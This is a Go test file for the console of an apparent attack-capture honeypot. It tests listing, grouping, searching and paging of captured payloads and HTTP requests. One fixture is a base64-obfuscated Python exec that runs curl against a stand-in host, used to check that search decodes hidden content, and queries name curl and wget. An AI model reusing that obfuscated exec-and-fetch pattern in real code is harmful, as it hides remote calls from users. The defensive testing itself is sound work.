package console

import (
	"bytes"
	"compress/gzip"
	"encoding/base64"
	"fmt"
	"net/http"
	"net/url"
	"slices"
	"strings"
	"testing"
	"time"

	"antlion/capture"
)

type listAnswer struct {
	Items []struct {
		Text, Target string
		Seq          int64
		Totals       *struct{ Variants, Count int } `json:"family_totals"`
	}
	NextCursor string `json:"next_cursor"`
	LastSeq    int64  `json:"last_seq"`
	Facets     listFacets
}

// walkList follows the cursors one item at a time, and returns each text or target.
func (s *site) walkList(path string) (found []string) {
	s.t.Helper()
	for cursor := ""; len(found) < 20; {
		var answer listAnswer
		s.json(path+"&limit=1&cursor="+cursor, &answer)
		for _, item := range answer.Items {
			found = append(found, item.Text+item.Target)
		}
		if cursor = answer.NextCursor; cursor == "" {
			break
		}
	}
	return found
}

func TestPayloadListSortsGroupsAndPages(t *testing.T) {
	const (
		first  = "import os\nos.system('echo one')"
		second = "import os\nos.system('echo two')"
		plain  = "def check(x):\n    return x + 1"
	)
	s, now := newSite(t), time.Now()
	for i, text := range []string{first, first, plain, plain, second, plain, second, first} {
		s.save(text, func(e *capture.Event) { e.Time = now.Add(time.Duration(i-10) * time.Minute) })
	}
	for params, want := range map[string][]string{
		"sort=last_seen":               {first, second, plain},
		"sort=first_seen":              {second, plain, first},
		"sort=count":                   {plain, first, second},
		"sort=severity":                {first, second, plain},
		"q=ECHO":                       {first, second},
		"group=family":                 {second, plain},
		"group=family&sort=first_seen": {plain, second},
		"group=family&sort=count":      {second, plain},
		"group=family&q=one":           {first},
		"group=family&q=country:SE":    nil,
	} {
		if got := s.walkList("/payloads?" + params); !slices.Equal(got, want) {
			t.Errorf("%s: got %q, want %q", params, got, want)
		}
	}
	var answer listAnswer
	if s.json("/payloads?group=family", &answer); answer.Items[0].Totals.Variants != 2 || answer.Items[0].Totals.Count != 5 {
		t.Errorf("got %+v, want 2 variants seen 5 times", answer.Items[0].Totals)
	}
	body := s.page("/payloads", "/payloads/"+capture.HashOf(second).String(), "echo two", "group=none&amp;q=family", "q=persona%3Alitellm")
	if strings.Contains(body, "echo one") {
		t.Error("the page is not grouped by default")
	}
}

func TestEventListSearchesEveryPartOfARequest(t *testing.T) {
	s := newSite(t)
	var packed bytes.Buffer
	w := gzip.NewWriter(&packed)
	_, err := w.Write([]byte(strings.Repeat("squeezed ", 20)))
	s.check(err)
	s.check(w.Close())
	request := func(target, headers, body string) {
		s.save("", func(e *capture.Event) {
			e.Target, e.Head, e.Body = target, []byte("POST "+target+" HTTP/1.1\r\n"+headers+"\r\n\r\n"), []byte(body)
		})
	}
	request("/marker", "Host: example.com", "")
	request("/header", "X-Marker: 1", "")
	request("/body", "Host: example.com", "\x00MARKER")
	request("/gzip", "Content-Encoding: gzip", packed.String())
	request("/chunked", "Transfer-Encoding: chunked", "3\r\nspl\r\n2\r\nit\r\n0\r\n\r\n")
	hidden := base64.StdEncoding.EncodeToString([]byte("import os\nos.system('curl http://hidden.example/x')"))
	s.save("import base64\nexec(base64.b64decode('"+hidden+"'))", func(e *capture.Event) { e.Target = "/encoded" })

	for q, want := range map[string]string{
		"marker": "/body /header /marker", "path:marker": "/marker", "header:marker": "/header", `header:"x-marker: 1"`: "/header",
		"body:marker": "/body", "body:squeezed": "/gzip", "split": "/chunked", "hidden.example": "/encoded", "marker until:1h": "",
	} {
		if got := strings.Join(s.walkList("/events?q="+url.QueryEscape(q)), " "); got != want {
			t.Errorf("%s: got %q, want %q", q, got, want)
		}
	}
}

func TestEventListReturnsLateArrivalsToAPoll(t *testing.T) {
	s := newSite(t)
	s.page("/events", "No events yet", "live-toggle")
	s.save("")
	var answer listAnswer
	s.json("/events", &answer)
	s.save("", func(e *capture.Event) { e.Target, e.Time = "/<b>late", e.Time.Add(-time.Hour) })
	if got := s.walkList(fmt.Sprint("/events?after=", answer.LastSeq)); !slices.Equal(got, []string{"/<b>late"}) {
		t.Errorf("got %q, want the late event alone", got)
	}
	s.page("/events", "POST /&lt;b&gt;late")
}

func TestFacetsNarrowTheWholeQuery(t *testing.T) {
	s := newSite(t)
	s.save("")
	s.save("")
	for q, want := range map[string]listFacetValue{
		"":                     {"litellm", 2, "persona:litellm", false},
		"curl OR wget":         {"litellm", 2, "(curl OR wget) persona:litellm", false},
		"persona:litellm curl": {"litellm", 2, "curl", true},
	} {
		var answer listAnswer
		s.json("/events?q="+url.QueryEscape(q), &answer)
		if !slices.ContainsFunc(answer.Facets.Fields, func(f listFacet) bool { return slices.Contains(f.Values, want) }) {
			t.Errorf("%q: got %+v, want %+v among them", q, answer.Facets.Fields, want)
		}
	}
}

func TestListsRefuseBadParameters(t *testing.T) {
	s := newSite(t)
	for _, path := range []string{
		"/payloads?sort=size", "/payloads?group=ip", "/payloads?cursor=x", "/payloads?sort=count&cursor=none-last_seen.5.5",
		"/payloads?q=(", "/events?cursor=time.1", "/events?after=-1", "/events?limit=0",
	} {
		if got := s.do(s.admin, http.MethodGet, apiRoot+path, ""); got.status != http.StatusBadRequest {
			t.Errorf("%s: got status %d, want 400", path, got.status)
		}
	}
}
